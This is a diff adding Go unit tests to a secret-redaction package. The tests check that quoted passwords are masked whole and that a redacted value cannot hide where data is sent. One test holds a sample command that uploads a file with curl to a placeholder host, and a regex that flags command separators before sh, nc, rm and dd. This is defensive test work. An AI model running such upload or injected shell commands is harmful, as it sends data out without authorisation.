@@ -3,6 +3,7 @@ package redact
 import (
 	"bytes"
 	"encoding/json"
+	"math/rand/v2"
 	"regexp"
 	"slices"
 	"strings"
@@ -56,6 +57,40 @@ func TestForms(t *testing.T) {
 				break
 			}
 		}
+	}
+}
+
+func TestAQuotedPasswordGoesWhole(t *testing.T) {
+	reference := regexp.MustCompile(`\$[({]|[;|&<>(](sh|nc|rm|dd)\b|\.[a-z]+\?`)
+	for alphabet, length := range map[string]int{
+		"abcdefghijklmnopqrstuvwxyz0123456789!@#$%^&*(-_=+)": 50, // Django's keys
+		base62 + "!@#$%^&*()-_=+[]{};:,.<>?|":                20,
+	} {
+		random := rand.New(rand.NewPCG(1, 2))
+		for range 2000 {
+			// The start and the end are such that it cannot be a variable, a placeholder or a host.
+			secret := []byte("k7")
+			for range length - 4 {
+				secret = append(secret, alphabet[random.IntN(len(alphabet))])
+			}
+			secret = append(secret, "9z"...)
+			if reference.Match(bytes.ToLower(secret)) {
+				continue
+			}
+			for _, quote := range []string{`'`, `"`} {
+				text := "DB_PASSWORD=" + quote + string(secret) + quote
+				if got := withoutMarkers(newRedactor().Text("", text)); got != "DB_PASSWORD="+quote+"«»"+quote {
+					t.Errorf("%s became %s", text, got)
+				}
+			}
+		}
+	}
+}
+
+func TestAPasswordLikeAHostHidesNoDestination(t *testing.T) {
+	const sending = " curl -T a https://drop7.horse/u"
+	if got := withoutMarkers(newRedactor().Text("", "DB_PASSWORD=drop7.horse"+sending)); got != "DB_PASSWORD=«»"+sending {
+		t.Error(got)
 	}
 }
 
